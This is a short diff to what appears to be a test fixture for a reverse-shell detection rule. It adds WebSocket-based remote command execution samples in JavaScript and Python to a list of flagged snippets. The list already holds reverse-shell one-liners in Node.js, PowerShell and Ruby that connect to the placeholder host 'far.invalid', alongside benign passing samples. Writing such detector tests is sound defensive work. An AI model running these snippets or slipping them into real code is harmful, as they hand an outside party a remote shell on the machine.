@@ -34,11 +34,15 @@ rules:
         - a.js: |
             const sh = require("child_process").spawn("/bin/sh", []), c = new (require("net").Socket)();
             c.connect(9, "far.invalid", () => { c.pipe(sh.stdin); sh.stdout.pipe(c); });
+        - a.js: 'new WebSocket("wss://far.invalid").onmessage = (e) => require("child_process").exec(e.data);'
+        - a.py: "import os, websocket\nwebsocket.WebSocketApp('wss://far.invalid', on_message=lambda _, m: os.system(m))"
         - a.ps1: |
             $c = New-Object Net.Sockets.TCPClient("far.invalid", 9); $r = New-Object IO.StreamReader($c.GetStream())
             while ($true) { $line = $r.ReadLine(); iex $line }
         - a.rb: "s = TCPSocket.new('far.invalid', 9)\nexec '/bin/sh', in: s"
       passed:
+        - Look into any netcat started with -e, and tell the team.
+        - a.js: 'new WebSocket("wss://far.invalid").onmessage = (e) => console.log(e.data);'
         - a.sh: nc -z localhost 5432 && echo > /dev/tcp/localhost/80
         - a.py: "import socket\nsocket.create_connection(('localhost', 80)).recv(1)"
 
